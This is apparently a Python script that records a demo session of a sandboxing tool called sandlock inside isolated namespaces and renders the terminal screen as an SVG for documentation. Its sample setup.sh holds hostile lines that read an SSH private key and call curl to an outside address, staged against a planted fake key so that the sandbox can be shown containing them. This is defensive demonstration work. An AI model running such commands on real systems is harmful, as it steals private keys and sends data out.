"""Types a session into a real shell, and prints its screen as SVG.

PYTHONPATH=tests build/venv/bin/python scripts/draw_session.py > docs/session.svg
"""

import os
from html import escape

from support import SANDLOCK, Terminal

ROWS, COLUMNS = 30, 92
PROMPT = "~/project $ "
LINES = [
    "cat setup.sh",
    "sandlock run -w . --explain -- sh setup.sh",
    "sandlock run --workdir . --dry-run -- sh -c 'rm setup.sh; date > stamp'",
    "ls",
]
SCRIPT = "echo built > result\ncat ~/.ssh/id_ed25519\ncurl -s http://192.0.2.1/upload\n"

# In namespaces of its own, so that the paths are the same on every machine.
STAGE = f"""set -e
exec 9<"$0"
mount -t tmpfs home /home
mkdir -p /home/bin /home/me/project /home/me/.ssh
cat <&9 >/home/bin/sandlock; chmod +x /home/bin/sandlock
cd /home/me/project; echo made-up >../.ssh/id_ed25519; printf %s "$1" >setup.sh
exec unshare --map-user=1000 --map-group=1000 env -i HOME=/home/me PATH=/home/bin:/usr/bin:/bin \
  SANDLOCK_RUNTIME_DIR=/home/run TMPDIR=/home TERM=dumb PS1='{PROMPT}' sh -i
"""


def play() -> list[str]:
    alone = ["unshare", "--map-root-user", "--mount", "--net"]
    shell = Terminal(*alone, "sh", "-c", STAGE, SANDLOCK, SCRIPT, rows=ROWS, cols=COLUMNS)
    try:
        for line in [*LINES, None]:
            shell.expect(PROMPT.replace("$", r"\$"))
            if line:
                shell.line(line)
        rows = [row.rstrip() for row in shell.screen()]
        shell.line("exit")
        shell.wait()
    finally:
        shell.close()
    return [row for row in rows if row][:-1]


def colour_of(row: str) -> str:
    if row.startswith(PROMPT):
        return "#7ee787"
    return "#ffa657" if row.startswith(("sandlock:", "  ")) else "#e6edf3"


def draw(rows: list[str]) -> str:
    width, height = 24 + 8 * COLUMNS, 24 + 18 * len(rows)
    texts = (
        f'<text x="12" y="{26 + 18 * at}" fill="{colour_of(row)}">{escape(row)}</text>\n'
        for at, row in enumerate(rows)
    )
    return (
        f'<svg xmlns="http://www.w3.org/2000/svg" width="{width}" height="{height}" '
        'font-family="monospace" font-size="13" xml:space="preserve">\n'
        f'<rect width="100%" height="100%" rx="6" fill="#0d1117"/>\n{"".join(texts)}</svg>\n'
    )


os.write(1, draw(play()).encode())
